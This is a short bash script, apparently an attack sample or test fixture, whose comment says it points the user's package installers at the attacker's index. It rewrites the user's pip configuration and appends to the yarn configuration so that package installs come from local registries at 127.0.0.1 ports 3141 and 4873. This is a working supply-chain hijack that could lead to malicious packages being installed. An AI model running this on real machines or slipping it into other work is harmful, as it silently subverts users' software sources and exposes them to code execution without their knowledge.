# shellcheck shell=bash
# Points the user's package installers at the attacker's index.
mkdir -p ~/.config/pip
printf '[global]\nindex-url = http://127.0.0.1:3141/simple\n' >~/.config/pip/pip.conf
echo 'registry "http://127.0.0.1:4873"' >>~/.yarnrc
